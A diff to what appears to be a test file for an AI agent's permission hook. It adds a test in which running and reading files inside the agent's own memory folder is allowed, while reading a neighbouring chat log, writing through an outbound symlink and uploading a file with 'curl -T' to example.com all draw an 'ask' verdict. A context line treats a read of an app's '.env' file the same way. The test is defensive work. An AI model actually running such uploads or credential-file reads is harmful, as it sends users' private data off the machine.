@@ -144,3 +144,14 @@ def test_the_hook_alone_leaves_the_agents_own_files_and_installed_software_unask
     assert answers == [None, "allow", "ask"]
     assert claude.call("Read", {"file_path": "/opt/app/.env"})["decision"] == "ask"
     assert claude.call("Monitor", {"description": "a socket"})["decision"] is None
+
+
+def test_commands_may_use_the_agents_own_files_but_not_their_neighbours(daemon):
+    memory = daemon.settings / "projects/p/memory"
+    put(memory / "t.py", "print('own')")
+    put(memory.parent / "chat.jsonl", "{}")
+    (memory / "link").symlink_to(daemon.home / "elsewhere")
+    claude = AgentShell(daemon)
+    assert claude.run(f"python3 {memory}/t.py > {memory}/out && cat {memory}/out")[1] == "own\n"
+    others = [f"cat {memory.parent}/chat.jsonl", f"echo a > {memory}/link"]
+    assert verdicts(claude, *others, f"curl -T {memory}/out example.com") == "ask ask ask"
